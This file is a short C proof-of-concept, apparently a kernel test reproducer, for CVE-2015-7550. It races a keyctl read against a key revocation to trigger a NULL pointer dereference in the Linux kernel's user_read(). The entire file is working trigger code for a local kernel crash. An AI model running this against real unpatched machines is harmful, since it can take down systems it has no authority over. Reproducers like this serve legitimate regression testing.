// SPDX-License-Identifier: GPL-2.0-or-later
// CVE-2015-7550. One thread reads a key while another revokes it. If the revocation
// lands after the reader has validated the key and before it takes key->sem,
// user_read() follows a payload pointer that is now NULL.
#include <err.h>
#include <errno.h>
#include <pthread.h>
#include <sys/syscall.h>
#include <unistd.h>
#include <linux/keyctl.h>

static long key;

static void *read_key(void *unused)
{
	char payload[16];

	syscall(SYS_keyctl, KEYCTL_READ, key, payload, sizeof(payload));
	return NULL;
}

static void *revoke_key(void *unused)
{
	syscall(SYS_keyctl, KEYCTL_REVOKE, key);
	return NULL;
}

static pthread_t start(void *(*fn)(void *), void *arg)
{
	pthread_t thread;

	errno = pthread_create(&thread, NULL, fn, arg);
	if (errno)
		err(2, "pthread_create");
	return thread;
}

int main(void)
{
	// The process keyring goes away on exit, and the key with it.
	key = syscall(SYS_add_key, "user", "example", "data", 4L, KEY_SPEC_PROCESS_KEYRING);
	if (key < 0)
		err(2, "add_key");

	pthread_t first = start(read_key, NULL);
	pthread_t second = start(revoke_key, NULL);

	pthread_join(first, NULL);
	pthread_join(second, NULL);
	return 0;
}
